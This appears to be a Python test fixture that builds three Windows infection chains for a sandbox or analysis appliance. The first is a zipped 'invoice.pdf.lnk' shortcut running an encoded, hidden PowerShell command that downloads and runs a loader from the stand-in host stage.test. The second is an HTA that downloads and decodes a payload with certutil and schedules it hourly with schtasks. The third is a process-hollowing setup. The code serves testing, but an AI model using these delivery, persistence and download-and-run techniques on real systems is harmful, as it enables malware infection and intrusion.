"""The Windows infection chains of the tests and the recorded runs. Each gives a sample and its options."""
import base64
import shutil
import struct

from appliance import MARKER, PROGRAMS
from packing import zipped

FETCH_AND_RUN = (f"if ($env:{MARKER} -ne 1) {{ exit 99 }}; $path = 'C:\\users\\Public\\loader.exe'; "
                 "(New-Object Net.WebClient).DownloadFile('http://stage.test/loader.exe', $path); & $path")
APPLICATION = f"""<html><head><hta:application showintaskbar="no"/><script language="VBScript">
Set shell = CreateObject("WScript.Shell")
If shell.ExpandEnvironmentStrings("%{MARKER}%") = "1" Then
    shell.Run "certutil -urlcache -f http://stage.test/payload.txt C:\\users\\Public\\payload.txt", 0, True
    shell.Run "certutil -decode C:\\users\\Public\\payload.txt C:\\users\\Public\\payload.exe", 0, True
    shell.Run "schtasks /create /tn Later /sc hourly /tr C:\\users\\Public\\payload.exe /f", 0, True
End If
window.close
</script></head></html>
"""


def encoded(script):
    return base64.b64encode(script.encode("utf-16le")).decode()


def shortcut(program, arguments):
    return (bytes.fromhex("4c0000000114020000000000c000000000000046a8").ljust(0x4c, b"\0")
            + b"".join(struct.pack("<H", len(text)) + text.encode("utf-16le") for text in (program, arguments)))


def serving(appliance, name, content):
    appliance.file(name, content)
    return "--responses", appliance.file("responses.txt", f"format 1\nstage.test/{name} file {name}\n").name


def from_shortcut(appliance):
    link = shortcut("..\\..\\windows\\system32\\WindowsPowerShell\\v1.0\\powershell.exe",
                    f"-w hidden -enc {encoded(FETCH_AND_RUN)}")
    return (appliance.file("invoice.zip", zipped({"invoice.pdf.lnk": link})).name,
            *serving(appliance, "loader.exe", (PROGRAMS / "loader.exe").read_bytes()))


def from_application(appliance):
    return (appliance.file("invoice.hta", APPLICATION).name,
            *serving(appliance, "payload.txt", base64.encodebytes((PROGRAMS / "payload.exe").read_bytes())))


def by_hollowing(appliance):
    for name in "inject.exe", "payload.exe":
        shutil.copy(PROGRAMS / name, appliance.scratch)
    return "inject.exe", "--with", "payload.exe"


CHAINS = {"shortcut": from_shortcut, "application": from_application, "hollowing": by_hollowing}
